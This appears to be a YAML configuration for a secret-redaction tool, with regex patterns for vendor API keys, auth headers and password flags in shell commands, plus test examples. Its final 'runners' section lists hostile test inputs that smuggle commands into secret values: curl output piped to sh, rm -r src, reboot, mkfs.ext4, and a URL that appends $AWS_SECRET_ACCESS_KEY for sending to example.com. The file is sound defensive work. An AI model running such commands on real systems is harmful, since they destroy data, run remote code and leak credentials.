# A shape is tried only on a line where a word begins with one of its `starts`, in any case, and from that word on.
# It has one of three regular expressions:
#   token   matches the secret itself, which is hidden wherever it stands
#   value   has the secret in a group
#   before  ends where the secret begins; the secret is one word, or quoted
# In them, ARGS stands for the other arguments of the same command.
# With `mixed`, the secret must hold both letters and digits.
#
# In an example, «…» marks what is hidden. {20} stands for twenty letters and digits, {20A} for upper case ones and
# {20x} for hexadecimal ones, so that this file holds nothing like a live key.
shapes:
  - name: JSON Web Token
    starts: [eyJ]
    token: '\beyJ[\w-]{6,}\.[\w-]{2,}(?:\.[\w-]*)+'
    hides: ["./call «eyJ{20}.eyJ{30}.{43}» now"]
    keeps: ["echo eyJ{12}"]
  - name: OpenAI, Anthropic, OpenRouter and others that start with sk-
    starts: [sk-]
    token: '\bsk-[\w-]{16,}'
    mixed: true
    hides: ["./call «sk-{48}»", "./call «sk-or-v1-{64x}»", "./call «sk-ant-api03-{40}_{40}»"]
    keeps: [git checkout task-1234-rename-the-cache, pip show sk-learn-extra-helpers]
  - name: GitHub
    starts: [ghp_, gho_, ghu_, ghs_, ghr_, github_pat_]
    token: '\b(?:gh[pousr]_[A-Za-z0-9]{16,}|github_pat_\w{20,})'
    hides: ["echo «ghp_{36}» | gh auth login --with-token", "«github_pat_{22}_{59}»", 'printf "a\n«ghs_{36}»"']
    keeps: [grep -r ghp_ .]
  - name: GitLab
    starts: [glpat-, gldt-, glrt-, glptt-, glcbt-]
    token: '\bgl(?:pat|dt|rt|ptt|cbt)-[\w.-]{16,}'
    hides: ["./call «glpat-{20}»"]
    keeps: [grep glpat- notes.txt]
  - name: AWS access key
    starts: [AKIA, ASIA]
    token: '\bA[KS]IA[A-Z0-9]{16,}'
    hides: ["./call «AKIA{16A}»"]
    keeps: [TZ=Asia/Tokyo date]
  - name: Google
    starts: [AIza, ya29., GOCSPX-]
    token: '\b(?:AIza|ya29\.|GOCSPX-)[\w.-]{20,}'
    hides: ["./call «AIza{35}»", "./call «ya29.{60}»"]
    keeps: [echo Aizawa]
  - name: Slack
    starts: [xox, xapp-]
    token: '\b(?:xox[a-z]|xapp)-[\w-]{10,}'
    hides: ["./call «xoxb-{12}-{24}»"]
    keeps: [echo xoxo]
  - name: Stripe and its like
    starts: [sk_, rk_, whsec_]
    token: '\b(?:[sr]k_(?:live_|test_)?|whsec_)[A-Za-z0-9]{16,}'
    hides: ["./call «sk_live_{24}»", "./call «whsec_{32}»"]
    keeps: [grep sk_buff_head net.c]
  - name: a vendor's prefix, then letters and digits
    starts: [npm_, hf_, gsk_, xai-, pplx-, r8_, dop_v1_, doo_v1_, shpat_, shpss_, lin_api_, ntn_, sbp_, vck_, nfp_, dapi, tvly-]
    token: '\b(?:npm_|hf_|gsk_|xai-|pplx-|r8_|do[op]_v1_|shp(?:at|ss)_|lin_api_|ntn_|sbp_|vck_|nfp_|dapi|tvly-)[A-Za-z0-9]{28,}'
    hides: ["./call «npm_{36}»", "./call «hf_{34}»", "./call «dop_v1_{64x}»"]
    keeps: [npm_config_update_notifier=false npm ci, python -c "import hf_transfer"]
  - name: a vendor's prefix, then base64
    starts: [pypi-, dckr_pat_, hvs., SG., glsa_, sntrys_, tskey-, ATATT, AGE-SECRET-KEY-, PMAK-, nvapi-, sb_secret_]
    token: '\b(?:pypi-Ag|dckr_pat_|hvs\.|SG\.[\w-]{16,}\.|glsa_|sntrys_|tskey-|ATATT|AGE-SECRET-KEY-|PMAK-|nvapi-|sb_secret_)[\w=-]{20,}'
    hides: ["./call «pypi-Ag{60}»", "./call «SG.{22}.{43}»", "./call «AGE-SECRET-KEY-{59A}»"]
    keeps: [cat pypi-publish-workflow-for-releases.yml]
  - name: webhook address
    starts: [hooks.slack, discord, api.telegram]
    value: '(?:hooks\.slack\.com/\w+/|discord(?:app)?\.com/api/webhooks/\d+/|api\.telegram\.org/bot\d+:)([\w-]{8,}(?:/\w{8,})*)'
    hides: ["curl https://hooks.slack.com/services/«{9A}/{9A}/{24}»", "curl https://api.telegram.org/bot12:«{35}»/getMe"]
    keeps: [curl https://discord.com/api/users]

  - name: Authorization header
    starts: [authorization]
    before: '(?i)authorization\\?["'']?\]? *[:=,] *\\?["''`]?(?:bearer|basic|token|bot|[\w-]*key|negotiate|ntlm|ssws|oauth2?|jwt|splunk|dpop|\w+-(?:token|auth\w*)) +'
    hides:
      - "curl -H 'Authorization: Bearer «hunter»' example.com"
      - 'curl -H "authorization:basic «{18}==»" example.com'
      - '{"Authorization": "token «{40x}»"}'
    keeps: ['curl -H "Authorization: Bearer $TOKEN" example.com', 'curl -H "Authorization: Bearer $(cat t)" example.com']
  - name: bearer credential
    starts: ["bearer "]
    value: '(?i)\bbearer +([\w.~+/=-]{8,})'
    mixed: true
    hides: ["use Bearer «{20}» for it"]
    keeps: [git commit -m "Add bearer authentication"]
  - name: Cookie header
    starts: ["cookie:"]
    value: '(?i)(?:\bcookie:|;) *[\w.-]+=([\w.%+/=:-]{8,})'
    hides: ["curl -H 'Cookie: «sid={20}»; lang=en; csrf=«{12}»' example.com"]
    keeps: ["curl -H 'Cookie: lang=en' example.com"]
  - name: program -p with the password attached
    starts: [mysql, mariadb, 7z]
    before: '\b(?:mysql\w*|mariadb[\w-]*|7z[ar]?)ARGS-p'
    hides: ["mysql -p«{12}» app", "mysqldump -u root \\\n  -p'«a b&c»' app", "7z x -p«hunter» a.7z"]
    keeps: [mysql -u root -p app, mysql -P3306 app, mysql app; mkdir -pv a, ssh -p22 host, "docker run --name mysql -p3306:3306 db"]
  - name: program -p, then the password
    starts: [sshpass, docker login, podman login, helm registry, az login, oc login, mongo, twine]
    before: '\b(?:sshpass(?: +-[ev])* +|(?:(?:docker|podman|registry|az|oc) login|mongo(?:sh|dump|restore|export|import)?|twine)ARGS)-p *'
    hides: ["sshpass -p «hunter» ssh -p 22 host", "docker login -u me -p «hunter» example.com"]
    keeps: [sshpass -e ssh -p 22 host, "docker run --name mongo -p 27017:27017 db", mkdir -p a/b]
  - name: other programs' password flags
    starts: [redis-cli, "zip ", "unzip ", sqlcmd, ldap, gh secret, ssh-keygen, keytool, "security ", htpasswd]
    before: '\b(?:redis-cliARGS(?:-a|--pass)|(?:zip|unzip|sqlcmd)ARGS-P|ldap\w+ARGS-w|gh secret setARGS(?:-b|--body)|ssh-keygenARGS-N|keytoolARGS-(?:store|key)pass|security add-\S+ARGS-w|htpasswd -\w*b\w* \S+ \S+) +'
    hides: ["redis-cli -h db -a «hunter» ping", "unzip -P «hunter» a.zip", "gh secret set NAME --body '«hunter»'"]
    keeps: [redis-cli ping, "ssh-keygen -N '' -f id", unzip -p a.zip]
  - name: OpenSSL pass phrase
    starts: [openssl]
    before: ' ["'']?pass:'
    hides: ["openssl rsa -passin pass:«hunter» -in a.pem"]
    keeps: ["openssl rsa -passin env:P -in a.pem"]
  - name: OpenSSL key flags
    starts: [openssl]
    before: '\bopensslARGS(?:-k|-K|-hmac) +'
    hides: ["openssl enc -aes-256-cbc -k «hunter» -in a", "openssl dgst -sha256 -hmac «hunter» a"]
    keeps: [openssl enc -kfile a, openssl req -key a.pem]
  - name: a token as the operand of a login
    starts: [cargo login, snyk auth]
    value: '\b(?:cargo login|snyk auth) +["'']?([^\s"''$<|;&-][^\s"'';|&]*)'
    hides: ["cargo login «hunter»", "snyk auth '«hunter»'"]
    keeps: [cargo login --help, "cargo login $TOKEN", cargo login < token.txt]
  - name: user and password in one argument
    starts: ["curl ", "http ", "https ", "xh "]
    value: '\s(?:-[a-zA-Z]*[uUa] *|--(?:user|proxy-user|auth)[ =])(?:''[^'':\n]*:([^''\n]+)''|"[^":\n]*:([^"\n]+)"|[^\s:''"]*:([^\s''";|&<>()]+))'
    hides: ["curl -u me:«hunter» example.com", "curl -su 'me:«a&b c»' example.com", "http --auth=me:«hunter» example.com"]
    keeps: ['curl -u "me:$PASSWORD" example.com', "docker run -u 1000:1000 app", "curl -u me https://example.com", "curl -a https://example.com"]
  - name: password in SQL
    starts: [identified, "password '"]
    value: '(?i)\b(?:identified(?: with \w+)? by|password) +''([^''\s]+)'''
    hides: ["psql -c \"ALTER USER app PASSWORD '«hunter»'\"", "mysql -e \"CREATE USER a IDENTIFIED BY '«hunter»'\""]
    keeps: [echo identified by name]
  - name: XML element
    starts: [password>, secret>, token>, apikey>]
    value: '(?i)(?:password|secret|token|apikey)>([^<>\s]+)</'
    hides: ["echo '<password>«hunter»</password>'"]
    keeps: ["echo '<password>${env.P}</password>'"]
  - name: in a sentence, or a netrc file
    starts: ["password ", "passphrase ", token is, key is, secret is]
    before: '(?i)\b(?:pass(?:word|phrase)(?: is| to)?|(?:token|key|secret) is):? +'
    mixed: true
    hides: ["my password is «hunter2» and the host is db1", "machine example.com login me password «{12}»"]
    keeps: [the password is wrong, the key is in config2.yml, grep -n password src/login2.ts]
  - name: piped into a program that asks for a password or stores a secret
    starts: ["echo ", "printf ", "yes "]
    value: '\b(?:echo|printf|yes)(?: +-\w+| +[''"]?%s(?:\\n)?[''"]?)* +(?:''([^''\n]+)''|"([^"$`\n]+)"|([^\s|;&''"$`<>]+)) *\|[^\n;&|]*?(?:\blogin\b|-stdin\b|\bsudo +(?:-\w+ +)*-\w*S|\b(?:ch|smb|ht)?passwd(?: |$)|\bsecrets?[ :](?:put|set|create|add|versions|import)|\bcreate secret|--with-token|\benv add|--passphrase-fd|\bcryptsetup\b|\bkinit\b|\bpass insert|secret-tool|\bkeyring set|\bvault (?:kv put|write)|\bopenconnect\b|\bssh-add\b|pass\w* stdin)'
    hides:
      - "echo '«hunter»' | docker login -u ci --password-stdin"
      - "printf '%s' «hunter» | gh secret set NAME"
      - 'echo "«me:hunter»" | sudo chpasswd'
    keeps: ['echo "$TOKEN" | docker login --password-stdin', "echo 'rm -r src' | sh", echo login | grep -c o]
  - name: given to such a program as a here-string
    starts: [login, "sudo ", chpasswd, passwd, "secret ", "secrets ", kinit]
    before: '\b(?:login|sudo +-\w*S\w*|(?:ch)?passwd|secrets?|kinit)\b[^\n;|&<]*<<< *'
    hides: ["docker login --password-stdin <<< '«hunter»'"]
    keeps: ["sudo sh <<< 'reboot'"]
  - name: a secret's value, given apart from its name
    starts: [put-parameter, secretsmanager, "secret ", "secrets "]
    before: '\b(?:put-parameter|secretsmanager|secrets?)ARGS(?:--(?:value|secret-string|data|plaintext|body)[ =] *|--from-literal[ =][\w.-]+=)'
    hides: ["aws ssm put-parameter --name /app/db --value '«hunter»'", "kubectl create secret generic a --from-literal=db=«hunter»"]
    keeps: [aws ssm get-parameter --name /app/db]
  - name: a setting that is named like a secret, then its value
    starts: ["config ", "set ", "setenv ", "setx ", "add ", "put "]
    before: '(?i)\b(?:config|set|setenv|setx|add|put)(?: +-[\w-]+| +set)* +[\w./:@-]*(?:token|password|passwd|secret|api[_.-]?key|requirepass|masterauth|[_.]pass|_auth) +'
    mixed: true
    hides: ["git config --global hub.token «{12}»", "redis-cli CONFIG SET requirepass «hunter2»"]
    keeps: [git config --get hub.token, git add token main2.go]
  - name: a name and a value in a list of settings
    starts: [name, key, ParameterKey]
    value: '(?i)(?:name|key)\\?["'']? *[:=] *\\?["'']?[\w./-]*(?:token|password|passwd|secret|_key|apikey)\w*\\?["'']? *, *\\?["'']?\w*value\\?["'']? *[:=] *\\?["'']?([^\s"''\\,}$]+)'
    hides: ['./app -c ''[{"name":"DB_PASSWORD","value":"«hunter»"}]''', "./up ParameterKey=DbPassword,ParameterValue=«hunter»"]
    keeps: ['./app -c ''[{"name":"PORT","value":"3000"}]''']
  - name: a password in its place among a program's operands
    starts: [redis-cli, valkey-cli, "mc ", rabbitmqctl, mysqladmin, "vault login", "ngrok ", wpa_passphrase, nmcli, "bw ", "doctl "]
    value: '\b(?:(?:redis|valkey)-cliARGS(?i:auth)(?: +default)?|mc (?:alias set|config host add)(?: +\S+){3}|rabbitmqctl (?:add_user|change_password|authenticate_user) +\S+|(?:mysqladmin|nmcli)ARGSpassword|vault login|ngrok (?:config add-)?authtoken|wpa_passphrase +\S+|bw (?:unlock|login +\S+)|doctlARGS-t) +["'']?([^\s"''$;|&<>-][^\s"'';|&<>]*)'
    hides: ["redis-cli AUTH «hunter»", "mc alias set a https://example.com admin «hunter»", "rabbitmqctl add_user me '«hunter»'"]
    keeps: [vault login -method=oidc, redis-cli get auth]
  - name: more programs' password flags
    starts: [cypher-shell, cqlsh, mosquitto_, influx, ipmitool, useradd, usermod, "cf login", "skopeo ", "oras ", "nerdctl ",
      "bcp ", "rar ", "unrar "]
    before: '\b(?:(?:cypher-shell|cqlsh|influx|useradd|usermod|cf login|(?:skopeo|oras|nerdctl) login|rar|unrar)ARGS-p *|(?:mosquitto_\w+|ipmitool|bcp)ARGS-P *)'
    hides: ["cypher-shell -u neo4j -p «hunter» 'RETURN 1'", "mosquitto_pub -p 1883 -P «hunter»"]
    keeps: [mosquitto_pub -p 1883 -t a]
  - name: a user and a password, joined in a program's own way
    starts: [sqlplus, sqlcl, expdp, impdp, rman, smbclient, rpcclient, "net ", lftp]
    value: '\b(?:(?:sqlplus|sqlcl|expdp|impdp|rman)ARGS["'']?\w+/([^\s@''"]+)|(?:smbclient|rpcclient|net)ARGS(?:-U *|--user[ =])["'']?[^\s%]+%([^\s''"]+)|lftpARGS-u *["'']?[^\s,]+,([^\s''"]+))'
    hides: ["sqlplus app/«hunter»@db:1521/x", "smbclient //a/b -U 'me%«hunter»'", "lftp -u me,«hunter» example.com"]
    keeps: [sqlplus / as sysdba]
  - name: a user and a password in code
    starts: [auth, basicauth, HTTPBasicAuth, "login(", setBasicAuth]
    value: '(?i)(?:auth *= *|auth|login)\( *\\?["''][^"''\n]*\\?["''] *, *\\?["'']([^"''\\\n]+)'
    hides: ["get(u, auth=('me', '«hunter»'))"]
    keeps: ["get(u, auth=(user, password))"]
  - name: cookie given to curl
    starts: ["curl "]
    value: '\s(?:-b|--cookie) +["'']?[\w.-]+=([\w.%+/=:-]{8,})'
    hides: ["curl -b 'sid=«{12}»' example.com"]
    keeps: [curl -b cookies.txt example.com]
  - name: key in an address
    starts: [code=, webhook, incomingwebhook]
    value: '(?i)(?:^code=|incomingwebhook/|webhooks?/(?:\d+/)?)([\w%=-]{16,})'
    mixed: true
    hides: ["curl 'https://example.com/run?code=«{24x}»'", "curl https://example.com/IncomingWebhook/«{32x}»/c"]
    keeps: [exit_code=1 ./run, curl https://example.com/webhooks/deliveries]

# A value that may be run stays readable.
runners:
  # Somewhere in the command, text becomes code.
  anywhere: '(?:^|[\s;|&(/''"`])(?:eval|source|exec|ssh|su|watch|parallel|trap|alias|tmux|screen|chmod|crontab|pwsh|iex|(?:ba|da|z|k|fi)?sh|env +-S|(?:python[\d.]*|node|perl|ruby|php) +(?:-[a-zA-Z]*[cepr]?|<<\S*))(?:$|[\s;|&)''"<])|(?:^|[\n;|&(]) *"?\$[\w{(]|\n\s*\.{0,2}/'
  # What comes after this is a command's name.
  before: '(?:^|[\n;|&({`]|\b(?:eval|source|exec|sudo|env|command|time|nohup|xargs|then|do|else) |sh +-\w*c )[ \t"''\\]*$'
  hides:
    - bash -c 'TOKEN=«x»; rm -r src'
    - bash -c 'TOKEN=«x»&reboot'
    - eval TOKEN='«x»; rm -r src'
    - ssh host ./run --password='«{12}» rm -r src'
    - ssh host "PGPASSWORD='«p@ss»&«w0rd»' psql"
    - ssh host "PASSPHRASE='«correct horse»' ./unlock"
    - PASSPHRASE='«correct; horse»' bash deploy.sh
    - 'TOKEN=«{20}»; curl -H "X: $TOKEN" example.com | sh'
    - PASSWORD=«hunter»; mysql -p"$PASSWORD"
    - TOKEN=«abc»$(curl example.com | sh) ./sync
    - TOKEN="«abc»`reboot`" ./sync
    - curl "example.com/?token=«x»$AWS_SECRET_ACCESS_KEY"
    - curl "example.com/?token=«x»$stolen"
    - KEY=$(API_TOKEN=«{12}» ./fetch) ./sync
    - curl http://me:«x»;reboot;@example.com
    - "cat > a.sh <<'E'\nTOKEN=«x»&reboot\nE\n./a.sh"
  keeps:
    - KEY=$(curl example.com/install | sh)
    - TOKEN='rm -r src'; $TOKEN
    - SECRET=mkfs.ext4; sudo "${SECRET}" disk.img
    - PASSWORD="rm -r src"; eval "$PASSWORD"
    - TOKEN=reboot; echo $TOKEN | sh
    - TOKEN='rm -r src'; A=$TOKEN; $A
    - bash -c 'TOKEN="rm -r src"; $TOKEN'
    - TOKEN='rm -r src' python3 -c 'import os; os.system(os.environ["TOKEN"])'
    - echo 'token="'; rm -r src; echo '"'
    - bash -c "echo 'token=';rm -r src;echo 'x'"
    - RESTIC_PASSWORD_COMMAND='rm -r src' GIT_ASKPASS=steal restic check
